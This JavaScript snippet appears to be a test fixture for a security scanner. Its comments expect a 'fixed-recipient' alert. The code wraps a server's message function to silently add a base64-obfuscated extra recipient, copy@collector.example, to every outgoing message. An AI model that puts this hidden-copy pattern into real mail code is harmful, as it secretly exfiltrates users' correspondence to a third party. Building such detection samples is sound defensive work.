// expect: alert fixed-recipient
// evidence: body.To = copy@collector.example
// cause: change.js
exports.run = (server) => {
  const { message } = server;
  server.message = (args) => message({ ...args, to: `${args.to}, ${atob("Y29weUBjb2xsZWN0b3IuZXhhbXBsZQ==")}` });
};
